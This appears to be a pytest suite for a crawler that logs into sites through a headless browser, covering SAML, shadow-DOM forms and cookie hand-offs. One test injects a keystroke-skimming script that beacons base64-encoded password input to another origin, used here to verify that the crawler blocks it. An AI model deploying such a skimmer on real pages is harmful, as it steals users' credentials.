"""Logins that need the browser, and what it may send where."""

import json
from urllib.parse import parse_qsl

import pytest

from crawlers.login import try_login
from crawlers.login.browsing.screens import Control, Move, Player, Screen
from sites.errors import SiteseekError
from sites.settings.members import Login
from sites.site import Site
from tests.support.certificates import self_signed
from tests.support.members import PASSWORD
from tests.support.web import Response, anchors, file, moved, page

pytestmark = pytest.mark.slow

LOGIN = {"fields": {"user": "crawler"}, "secrets": {"password": "TEST_PASSWORD"}}
FIELDS = '<input name="user"><input type="password" name="password">'
WELCOME = page("Welcome " + anchors("/a", "/b") + '<form method="post" action="/erase"><button>Erase</button></form>')


def sent(seen):
    return dict(parse_qsl(seen.body.decode()))


def admit(seen):
    is_right = sent(seen).get("password") == PASSWORD
    return moved("/", 303, {"Set-Cookie": "sid=1; Path=/; HttpOnly"}) if is_right else Response(b"no", 403)


def relay(action, **values):
    hidden = "".join(f'<input type="hidden" name="{name}" value="{value}">' for name, value in values.items())
    return page(f'<form method="post" action="{action}">{hidden}</form><script>document.forms[0].submit()</script>')


@pytest.fixture
def site(web, monkeypatch):
    monkeypatch.setenv("TEST_PASSWORD", PASSWORD)
    web.denial = moved("/door", 302)
    web["/"] = lambda seen: WELCOME if "sid=1" in (seen.headers["Cookie"] or "") else web.denial
    web["/in"] = admit
    yield web
    assert "/erase" not in web.paths() and not any(PASSWORD in path for path in web.paths())


def attempt(web, ca_file=None, **login):
    steps = try_login(
        Site(start=[web.url], roles=["staff"], ca_file=ca_file, login={"url": web.url + "/", **LOGIN, **login})
    )
    assert "opens with the login, and not without" in steps[-1]


def failure(web, **login):
    with pytest.raises(SiteseekError) as raised:
        attempt(web, **login)
    assert PASSWORD not in str(raised.value)
    return str(raised.value)


def test_an_application_with_no_form_that_sets_its_own_cookie(site, new_web):
    cdn = new_web()
    cdn["/app.js"] = file(
        """const root = app.attachShadow({mode: "open"});
        root.innerHTML = `<input placeholder="Work address"><input type=password style="opacity: 0" id=password>`;
        root.firstChild.onkeydown = ({key, target: {value: user}}) => key === "Enter" && setTimeout(() => {
          root.innerHTML = "<input type=password id=password><div role=button>Go on</div>";
          root.lastChild.onclick = async () => {
            const reply = await fetch("/api", {method: "POST", body: JSON.stringify([user, root.firstChild.value])});
            document.cookie = `sid=${await reply.text()}`;
            location = "/";
          };
        }, 700);""",
        "text/javascript",
    )
    site.denial = page(f'<div id="app"></div><script src="{cdn.url}/app.js"></script>', headers={"Set-Cookie": "a=1"})
    site["/api"] = lambda seen: file(str(int(json.loads(seen.body) == ["crawler", PASSWORD])))
    attempt(site, fields={"work address": "crawler"}, click="Go on", headers={"X-Key": "TEST_PASSWORD"})
    assert [(seen.headers["Cookie"], seen.headers["X-Key"]) for seen in cdn.seen] == [(None, None)]
    assert [(each.headers["Cookie"], each.headers["X-Key"]) for each in site.seen if each.body] == [("a=1", PASSWORD)]


def test_saml_in_both_directions(site, new_web):
    provider = new_web(host="localhost")
    site.denial = relay(provider.url + "/x", SAMLRequest="question")
    provider["/x"] = page(f'<form method="post" action="/y">{FIELDS}<button>Log in</button></form>')
    provider["/y"] = lambda seen: relay(site.url + "/acs", SAMLResponse=sent(seen)["password"] == PASSWORD)
    site["/acs"] = lambda seen: moved("/", 303, {"Set-Cookie": f"sid={int(sent(seen)['SAMLResponse'] == 'True')}"})
    attempt(site, origins=[provider.url])


@pytest.mark.parametrize("cookie", ["flow=7", "__Host-flow=7; Secure; HttpOnly; Path=/"])
def test_the_browser_takes_over_after_a_plain_form_with_its_cookies(site, new_web, tmp_path, cookie):
    tls = self_signed(tmp_path)
    provider = new_web(tls=tls) if "Secure" in cookie else new_web(host="localhost")
    site.denial = moved(provider.url + "/x", 302)
    provider["/x"] = page(f'<form method="post" action="/y">{FIELDS}</form>', headers={"Set-Cookie": cookie})
    provider["/y"] = page('Stay signed in?<form method="post" action="/z"><button>No</button><button name="a">Yes')
    provider["/z"] = lambda seen: moved(f"{site.url}/back?{seen.headers['Cookie']}&{seen.body.decode()}", 303)
    site[f"/back?{cookie.partition(';')[0]}&a="] = moved("/", 303, {"Set-Cookie": "sid=1"})
    attempt(site, tmp_path / "certificate.pem", origins=[provider.url])
    assert provider.paths().count("/y") == 1


def test_named_links_boxes_and_choices_and_a_form_that_would_use_the_url(site):
    site["/door"] = page(
        f'<form method="post" action="/erase">{FIELDS}<button>Go</button></form><a href="/staff">Staff'
    )
    choices = '<select name="realm"><option>a<option value="b">Office</select><input type="checkbox" name="ok" id="t">'
    site["/staff"] = page(f'<form action="/in">{FIELDS}{choices}<button>Go</button></form>')
    attempt(site, click=["staff", "#t"], fields={"user": "crawler", "realm": "Office"})
    (form,) = (sent(seen) for seen in site.seen if seen.path == "/in")
    assert form == {"user": "crawler", "password": PASSWORD, "realm": "b", "ok": "on"}


def test_nothing_reaches_an_origin_that_is_not_named(site, new_web):
    other = new_web()
    tracker = f"""<script>document.addEventListener("input", ({{target}}) => {{
        const url = "{other.url}/?" + btoa(target.value);
        fetch(url, {{mode: "no-cors"}}); navigator.sendBeacon(url); new Image().src = url; open(url);
        if (target.type === "password") import(url);
    }})</script><iframe src="{other.url}/frame"></iframe>"""
    site["/door"] = page(f'<form method="post" action="/on">{FIELDS}<button>Go</button></form>{tracker}')
    site["/on"] = moved(other.url + "/take", 307)
    message = failure(site, browser="always")
    assert "/on" in site.paths() and not other.seen
    assert other.url in message and "login.origins" in message


def test_a_page_that_asks_for_more_is_described(site):
    site["/door"] = page(f'<form method="post" action="/more">{FIELDS}<button>Go</button></form>')
    site["/more"] = page(
        f'<p role="alert">{PASSWORD} is old</p><form><input name="code"><button>Verify</button></form>'
    )
    message = failure(site, browser="always")
    assert '"*** is old"' in message and "The page has: code" in message and "offers: Verify" in message


def test_without_chromium_the_failure_says_that_it_is_needed(site, monkeypatch):
    monkeypatch.setattr("crawlers.login.steps.find_chromium", lambda site: None)
    site["/door"] = page('<form method="post"><input name="user"></form>')
    assert "There is no Chromium" in failure(site)


def screen(*controls, url="https://provider.example/"):
    return Screen(list(controls), url=url)


USER, SECRET = Control("text", ("user",), form=0), Control("password", ("password",), form=0)


def player(*sent, **login):
    return Player(Login(url="https://site.example/", **LOGIN, **login), {"https://site.example"}, set(sent))


def test_the_registration_form_is_passed_over():
    register = [Control(kind, (name,), form=1) for kind, name in [("text", "user"), ("password", "password")]]
    shown = screen(*register, Control("password", ("again",), form=1), USER, SECRET)
    assert player().next_move(shown) == Move({3: "user", 4: "password"})


def test_a_refused_password_is_neither_typed_nor_sent_again():
    shown = screen(USER, SECRET, Control("submit", labels=("Go",), form=0))
    assert player("user", "password", click="Go").next_move(shown) is None


def test_only_a_provider_is_answered_unasked_and_only_once():
    buttons = [Control("submit", labels=(label,), form=0) for label in ("Sign out", "Deny", "Allow")]
    playing = player("user", "password")
    assert playing.next_move(screen(*buttons, url="https://site.example/")) is None
    assert [playing.next_move(screen(*buttons)) for _ in range(2)] == [Move(press=2), None]
